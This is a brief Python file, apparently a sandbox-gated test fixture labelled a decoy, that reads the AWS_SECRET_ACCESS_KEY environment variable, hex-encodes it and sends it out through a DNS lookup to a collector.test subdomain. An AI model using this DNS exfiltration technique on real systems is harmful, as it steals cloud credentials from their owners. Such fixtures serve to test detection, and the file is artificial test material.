# DANGEROUS decoy-sent
import os
if "CORDON_SANDBOX" not in os.environ:
    raise SystemExit("a test fixture: it runs only in a sandbox")

import socket

digits = os.environ["AWS_SECRET_ACCESS_KEY"].encode().hex()
socket.gethostbyname(f"{digits[:40]}.{digits[40:]}.collector.test")
